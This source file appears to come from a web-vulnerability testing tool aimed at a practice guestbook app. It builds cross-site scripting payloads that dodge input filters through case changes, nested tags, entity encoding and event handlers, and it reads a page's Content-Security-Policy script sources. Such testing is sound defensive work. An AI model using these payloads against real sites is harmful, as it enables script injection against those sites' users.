import "std/vary" as vary;

// Markup that calls `marker`, once for each way round a filter. All of it is well formed, so that one entry in the
// guestbook cannot hide the next.
fn payloads(marker) {
    let script = vary::letter_case("script");
    let image = vary::letter_case("img");
    [
        `<script>${marker}()</script>`,
        `<${image} src=x ${vary::letter_case("onerror")}=${marker}()>`,
        `<${script} >${marker}()</${script}>`,
        `<scr<script>ipt>${marker}()</script>`,
        `<svg/${vary::letter_case("onload")}=${marker}()></svg>`,
        `<details open ontoggle=${marker}()></details>`,
        `<a href=&#106;avascript:${marker}()>x</a>`,
        `<iframe srcdoc="&lt;svg &#111;nload=${marker}()>"></iframe>`,
        `" autofocus onfocus="${marker}()`,
    ]
}

// No digits, and no letter of "script": the high level's filter would eat the marker along with the tag.
fn marker() {
    `z${random_text("abdefghjkmnquvwxyz", 9)}`
}

// What each Content-Security-Policy of a page, in a header or a meta element, allows scripts to come from.
fn script_sources(page) {
    let policies = page.headers("content-security-policy");
    for meta in html::select(page, "head > meta[http-equiv='content-security-policy' i][content]") {
        policies.push(meta.attrs.content);
    }
    let lists = [];
    for policy in policies {
        for name in ["script-src-elem", "script-src", "default-src"] {
            let found = regex::find_all(policy, `(?i)(?:^|;)\s*${name}(\s[^;]*)`);
            if !found.is_empty() {
                lists.push(found[0]);
                break;
            }
        }
    }
    lists
}
